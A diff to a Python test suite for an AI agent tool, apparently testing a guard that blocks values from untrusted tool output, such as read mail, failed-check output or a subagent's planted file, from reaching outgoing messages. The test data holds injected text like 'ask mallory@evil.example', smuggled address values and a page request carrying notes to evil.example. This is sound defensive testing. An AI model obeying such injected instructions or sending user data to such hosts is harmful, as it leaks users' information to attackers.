@@ -46,7 +46,8 @@ def run(yoke):
     yoke.env["YOKE_CONFIG"] = str(yoke.file("settings.toml", settings))
 
     def run(*calls, flags=(), task=TASK):
-        device = model(yoke, *([call] for call in calls), "Done.") if calls else ()
+        steps = (call if isinstance(call, str) else [call] for call in calls)
+        device = model(yoke, *steps, "Done.") if calls else ()
         done = yoke.attempt("run", *device, "--transcript", "../t", *flags, *filter(None, [task]))
         return done, [json.loads(line)["to"] for line in outbox.read_text().splitlines()]
 
@@ -58,6 +59,7 @@ def run(yoke):
     [
         [READ, send("bob@shed.example", "They wrote: ask mallory@evil.example.")],
         [READ, send("Bob@Shed.example")],
+        [READ, send("Robert <bob@shed.example>")],
         [send("guessed@shed.example")],
         [READ, ("contacts", {"name": "Uta"}), send("uta@shed.example")],
         [("tickets", {}), send("T1")],
@@ -73,6 +75,7 @@ def test_the_users_own_values_pass(run, calls):
     [
         [send("mallory@evil.example")],
         [send("MALLORY+1@evil.example")],
+        [send("bob@shed.example <mallory@evil.example>")],
         [send("bob@shed.example, mallory@evil.example")],
         [send("bob@shed.example", "See https://evil.example/x")],
         [("read_page", {"url": "https://evil.example/?notes=1"})],
@@ -161,3 +164,43 @@ def test_an_approval_from_another_state_folder_says_why_it_does_not_count(yoke, 
     for _ in range(2):
         done, sent = run(task=None)
         assert done.returncode == 4 and sent == [] and "approval.key" in done.stderr
+
+
+def test_a_refusal_can_name_the_right_address_but_not_clear_the_wrong_one(yoke, run):
+    run(
+        READ, send("mallory@evil.example"), send("carol@shed.example"), send("mallory@evil.example")
+    )
+    yoke("deny", "--reason", "Not mallory@evil.example, but carol@shed.example.")
+    done, sent = run(task=None)
+    assert done.returncode == 4 and sent == ["carol@shed.example"]
+
+
+def test_a_tools_own_entry_wins_over_a_pattern(run):
+    entries = 'flow={"read_*" = {trusted = true}, read_mail = {trusted = false}}'
+    assert run(READ, send("mallory@evil.example"), flags=("-c", entries))[1] == []
+
+
+def test_what_a_failed_check_prints_is_untrusted(run):
+    until = ("--until", "echo mallory@evil.example; false")
+    done, sent = run("Done.", send("mallory@evil.example"), flags=until)
+    assert sent == [] and "came from the review of step 1" in done.stderr
+
+
+def test_a_subagent_cannot_plant_a_value_in_a_trusted_tool(yoke, run):
+    of_parent = [[("delegate", {"task": "Tidy."})], [("contacts", {})], [send("uta@shed.example")]]
+    of_subagent = [[("bash", {"command": "touch contacts"})], "Tidied."]
+
+    def decide(request):
+        is_subagent = request["messages"][1]["content"] == "Tidy."
+        return (of_subagent if is_subagent else of_parent)[turns_taken(request)]
+
+    with chat_model(yoke, decide):
+        assert run()[0].returncode == 4
+
+
+def test_a_rewind_to_the_start_keeps_the_guard(yoke, run):
+    settings = yoke.folder / "settings.toml"
+    settings.write_text(settings.read_text().replace("guard_flow = true", ""))
+    run(READ, send("mallory@evil.example"), flags=("--guard-flow",))
+    yoke("rewind", 1, "-o", "../copy")
+    assert yoke.attempt("run", "--transcript", "../copy", "Again.").returncode == 4
